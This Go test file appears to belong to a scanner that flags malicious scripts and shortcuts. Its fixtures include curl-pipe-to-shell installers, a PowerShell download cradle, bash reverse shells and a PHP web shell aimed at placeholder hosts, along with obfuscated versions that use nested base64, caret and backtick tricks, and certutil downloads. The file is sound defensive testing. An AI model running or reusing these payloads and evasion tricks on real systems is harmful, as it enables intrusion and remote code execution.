package sample_test

import (
	"encoding/base64"
	"slices"
	"strings"
	"testing"

	. "github.com/casebook/casebook/internal/dev/sampletest" //nolint:revive // the builders read as prose
)

func scripts() map[string]outcome {
	const site, number = "https://files.example/a", "http://203.0.113.9/a"
	const cradle = "IEX (New-Object Net.WebClient).DownloadString('" + site + "')"
	encode := func(s string) string { return base64.StdEncoding.EncodeToString([]byte(s)) }
	return map[string]outcome{
		"an installer":      {Text("a.sh", "curl -fsSL "+site+" | sh"), "download_and_run", ""},
		"a comment":         {Text("a.sh", "# bash -i >& /dev/tcp/203.0.113.9/1 0>&1"), "", ""},
		"a manual":          {Text("a.md", "powershell -w hidden "+cradle), "", "not a script"},
		"a page about it":   {Text("a.html", "<pre>powershell -w hidden "+cradle+"</pre>"), "", "not a script"},
		"a source map":      {Text("a.js", "//# sourceMappingURL=data:;base64,"+encode(`{"version":3,"sourcesContent":["`+cradle+`"]}`)), "", ""},
		"a bare address":    {Text("a.sh", "wget "+number, "chmod +x a"), "download_from_bare_address", ""},
		"inside":            {Text("a.sh", "wget http://10.0.0.9/a", "chmod +x a"), "download_and_run", ""},
		"hidden":            {Text("a.cmd", `p^owershell -w hidden "`+strings.Replace(cradle, "Download", "Down`load", 1)+`"`), "hidden_download_and_run", ""},
		"UTF-16, no mark":   {file("a.ps1", Wide("powershell -w hidden "+cradle)), "hidden_download_and_run", ""},
		"no name or #!":     {Text("a", "cd /tmp", "echo "+encode("curl -s "+site+" | sh")+" | base64 -d | sh"), "encoded_download_and_run", ""},
		"shell":             {Text("a", "#!/bin/sh", "echo "+encode("curl -s "+site+" | sh")+" | base64 -d | sh"), "encoded_download_and_run", ""},
		"Python":            {Text("a.py", "exec(b64decode('"+encode("exec(urlopen('"+site+"').read())")+"'))"), "encoded_download_and_run", ""},
		"JavaScript":        {Text("a.js", "eval(atob('"+encode("fetch('"+site+"').then(r => r.text()).then(eval)")+"'))"), "encoded_download_and_run", ""},
		"compressed":        {Text("a.ps1", "$a = '"+encode(string(gzipped(Text("", cradle)).Data))+"'"), "encoded_download_and_run", ""},
		"saved, then read":  {Text("a.sh", "eval \"$(echo "+encode("curl -o /tmp/b "+site+"; cat /tmp/b")+" | base64 -d)\""), "encoded_command", ""},
		"saved, then run":   {Text("a.sh", "x="+encode("wget "+site+" -O /tmp/b; /tmp/b")), "encoded_download_and_run", ""},
		"by a shell":        {Text("a.sh", "x="+encode("curl -o b.sh "+site+" && sudo bash ./b.sh")), "encoded_download_and_run", ""},
		"by a call":         {Text("a.ps1", "'"+encode("iwr "+site+` -OutFile $env:TEMP\b.exe; & $env:TEMP\b.exe`)+"'"), "encoded_download_and_run", ""},
		"into Python":       {Text("a.sh", "x="+encode("curl -s "+site+" | python3")), "encoded_download_and_run", ""},
		"into a filter":     {Text("a.sh", "curl -s "+site+" | python3 -m json.tool"), "", ""},
		"certutil":          {Text("a.bat", "certutil -urlcache -f "+site+" b.exe", "b.exe"), "certutil_download_and_run", ""},
		"a moved page":      {Text("a.html", `<meta http-equiv=refresh content="0;url=`+site+`">`), "page_redirect", ""},
		"within its site":   {Text("a.html", `<script>location.replace("../b.html")</script>`), "", ""},
		"a hidden redirect": {Text("a.html", `<script>location.href = atob("`+encode(site)+`")</script>`), "encoded_redirect", ""},
		"a reverse shell":   {Text("a.sh", "bash -i >& /dev/tcp/203.0.113.9/1 0>&1"), "reverse_shell", ""},
		"a web shell":       {Text("a.php", "<html><?php "+"system($_"+"GET['c']); ?>"), "web_shell", ""},
		"a web form":        {Text("a.php", "<?php echo intval($_GET['c']); ?>"), "", ""},
		"smuggling":         {Text("a.html", "<script>URL.createObjectURL(blob('"+encode(string(Zip("", Text("a", "b")).Data))+"'))</script>"), "html_smuggling", ""},

		"a shortcut":         {Shortcut("a.lnk", `C:\Tools\editor.exe`, "--new", ""), "", ""},
		"to a prompt":        {Shortcut("a.lnk", `C:\Windows\cmd.exe`, "/k setup.bat", ""), "shortcut_command", ""},
		"that downloads":     {Shortcut("a.lnk", `C:\Windows\powershell.exe`, cradle, ""), "shortcut_download", ""},
		"as a document":      {Shortcut("a.lnk", `C:\Windows\cmd.exe`, "/c a.bat", "a.pdf"), "shortcut_disguise", ""},
		"that is cut off":    {cut(Shortcut("a.lnk", `C:\Tools\editor.exe`, "--new", "")), "", "cut off"},
		"with old line ends": {file("a.url", []byte("[InternetShortcut]\rURL=file://203.0.113.9/a.exe\r")), "shortcut_remote_file", ""},
		"to a site":          {Text("a.url", "[InternetShortcut]", "URL="+site), "", ""},
		"to an outside exe":  {Text("a.url", "[InternetShortcut]", "URL=file://203.0.113.9/a.exe"), "shortcut_remote_file", ""},
	}
}

func TestScriptsAndShortcuts(t *testing.T) {
	check(t, scripts())
	if got := acted(t, EncodedScript()); !slices.Equal(got, []string{"https://updates.example/stage.ps1"}) {
		t.Errorf("the encoded script's indicators are %q", got)
	}
}

func TestALayerIsNamedByTheWayToIt(t *testing.T) {
	code, place := "curl -s https://files.example/a | sh", "a.sh"
	for range 5 {
		code, place = "echo "+base64.StdEncoding.EncodeToString([]byte(code))+" | base64 -d | sh", place+"!base64-1"
	}
	if top := examine(t, Text("a.sh", code)).top; top.Signal != "encoded_download_and_run" || top.Place != place+":1" {
		t.Errorf("%s at %s, want it at %s", top.Signal, top.Place, place)
	}
}

func TestLayersPastTheLimitAreAGap(t *testing.T) {
	deep := "A sentence that does no harm at all."
	for range 5 {
		deep = base64.StdEncoding.EncodeToString([]byte(deep))
	}
	check(t, map[string]outcome{"five layers": {Text("a.ps1", "$a = '"+deep+"'"), "", "layers deep"}})
}
